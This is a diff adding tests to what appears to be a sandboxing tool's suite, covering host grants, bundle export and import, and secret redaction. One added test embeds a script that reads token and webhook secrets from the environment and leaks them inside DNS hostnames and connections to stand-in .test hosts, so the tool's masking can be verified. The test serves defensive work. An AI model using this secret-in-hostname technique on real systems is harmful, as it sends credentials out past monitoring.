@@ -5,6 +5,7 @@ import socket
 
 import pytest
 
+from bundle_checks import through
 from direct_client import GREETING, check_engine, greet
 from harness import Box, need_root, need_tools, wait_for
 from http_server import Server
@@ -199,6 +200,24 @@ def test_a_run_with_no_grant_is_told_which_it_needs(box: Box, network: IsolatedN
     assert "unresolved" not in box.sh("true")
 
 
+def test_the_names_are_kept_as_privately_as_the_output(solo: Box) -> None:
+    name = "private-db.test"
+    run = solo.sh("getent hosts $DB", "-e", f"DB={name}", code=2)
+    assert run["unresolved"] == [name] and name not in str(solo.statement())
+    solo.export_proof()
+    for number, flags in enumerate([[], ["--with=logs"]]):
+        solo.call("export", run["id"], "b.tar", *flags)
+        assert (name.encode() in (solo.home / "b.tar").read_bytes()) == bool(flags)
+        other = f"--store=other{number}"
+        solo.call("key", "trust", other, "key.pem")
+        solo.call("import", other, "b.tar")
+        assert solo.json("show", other, run["id"]).get("unresolved") == ([name] if flags else None)
+    solo.sh("true")
+    solo.call("prune", "--keep=1")
+    assert "unresolved" not in solo.json("show", run["id"]) and not solo.stores(name)
+    solo.call("fsck")
+
+
 QUERIES = r"""
 import os, socket
 def query(*labels):
@@ -227,13 +246,43 @@ def test_the_reported_names_are_few_and_plain(
     assert not solo.stores("hunter2") and network.dns.asked == []
 
 
+@pytest.mark.parametrize("hosts", [[], ["files.test", "*.cdn.test:22"]])
+def test_no_name_gives_away_a_secret(solo: Box, network: IsolatedNetwork, hosts: list[str]) -> None:
+    for port in 22, 443:
+        network.listen(echo, port=port)
+    solo.env |= {"TOKEN": "Hunter2Hunter2", "HOOK": "https://Sesame42.hooks.test/x"}
+    source = f"""{RAW}
+import contextlib, os, urllib.request
+token, hook = os.environ["TOKEN"], os.environ["HOOK"]
+def speak(host, port, first=b"x"):
+    with contextlib.suppress(OSError), socket.create_connection((host, port)) as peer:
+        peer.sendall(first)
+        peer.recv(1)
+for host in f"{{token}}.cdn.test", f"{{token}}.test", hook.split("/")[2]:
+    speak(host, 22), speak(host, 23), speak("files.test", 443, hello(host))
+    for scheme in "http", "https":
+        with contextlib.suppress(OSError):
+            urllib.request.urlopen(f"{{scheme}}://{{host}}/")
+"""
+    run = solo.py(source, "--secret=TOKEN", "--secret=HOOK", *granting(*hosts))
+    assert run.get("unresolved") == (None if hosts else ["files.test"])
+    if hosts:
+        logged = {line["host"] for line in solo.connections()}
+        assert logged == {"***.cdn.test", "***.test", "***", "files.test"}
+    assert not solo.stores("hunter2") and not solo.stores("sesame42")
+
+
 def test_mcp_and_a_servers_client_name_the_grant_too(here: Box, server: Server) -> None:
     lookup = "getent hosts db.test"
     with contextlib.closing(McpClient(here)) as model:
-        assert "needs --allow-host db.test" in str(model.call("run_command", command=lookup, fails=True))
+        assert "needs --allow-host db.test" in str(
+            model.call("run_command", command=lookup, fails=True)
+        )
     with Outseal(server.url, token=server.token) as client:
         run = client.channel("c").run(lookup)
         assert "has not granted --allow-host db.test" in _summary.footer(run)
+    remote = summary(here, *through(here, server), "sh", "-c", lookup)
+    assert "needs --allow-host db.test" in remote
 
 
 def test_it_works_in_an_image_with_a_writable_root(box: Box, network: IsolatedNetwork) -> None:
